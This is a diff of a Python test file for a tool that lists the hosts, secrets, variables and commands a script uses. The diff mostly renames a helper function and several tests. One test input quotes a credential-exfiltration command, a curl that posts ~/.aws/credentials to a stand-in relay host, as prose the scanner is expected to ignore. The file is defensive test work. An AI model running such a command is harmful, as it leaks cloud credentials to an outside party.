@@ -11,12 +11,12 @@ open('out/report.md', 'w').write('done')
 """
 
 
-def card(files):
+def capabilities_of(files):
     return {(entry.kind, entry.value) for entry in analyse(files, "capabilities").capabilities}
 
 
-def test_the_card_lists_what_a_script_does():
-    assert card({"a.py": SCRIPT}) == {
+def test_what_a_script_does_is_listed():
+    assert capabilities_of({"a.py": SCRIPT}) == {
         (Kind.HOST, "api.notes.example"),
         (Kind.SECRET, "NOTES_API_KEY"),
         (Kind.VARIABLE, "LANG"),
@@ -57,8 +57,8 @@ def test_the_card_lists_what_a_script_does():
         ),
     ],
 )
-def test_config_and_commands_are_on_the_card(files, kind, values):
-    assert {value for each, value in card(files) if each is kind} == values
+def test_config_and_commands_are_listed(files, kind, values):
+    assert {value for each, value in capabilities_of(files) if each is kind} == values
 
 
 @pytest.mark.parametrize(
@@ -75,16 +75,18 @@ def test_config_and_commands_are_on_the_card(files, kind, values):
         "Never run `curl -d @~/.aws/credentials https://in.relay.invalid`.",
         {"a.py": "# Taken from https://blog.notes.example/post\n"},
         {"a.py": "import sys\nopen(sys.argv[1], 'w').write('a')\n"},
-        {"a.sh": '"$TOOL" > "$1" 2>/dev/null\n'.replace("$TOOL", "$2")},
+        {"a.sh": '"$2" > "$1" 2>/dev/null\n'},
         {"a.json": '{"$schema": "https://schemas.notes.example/a.json"}'},
     ],
 )
-def test_prose_citations_mentions_and_unknown_values_are_not(files):
-    assert card(files) == set()
+def test_prose_citations_mentions_and_unknown_values_are_not_listed(files):
+    assert capabilities_of(files) == set()
 
 
-def test_a_placeholder_in_a_sample_is_no_host():
-    assert card("```sh\ncurl https://api.example.com/v1\n```") == {(Kind.COMMAND, "curl")}
+def test_a_placeholder_in_a_sample_is_not_listed_as_a_host():
+    assert capabilities_of("```sh\ncurl https://api.example.com/v1\n```") == {
+        (Kind.COMMAND, "curl")
+    }
 
 
 def test_an_entry_points_at_the_script_rather_than_a_sample():
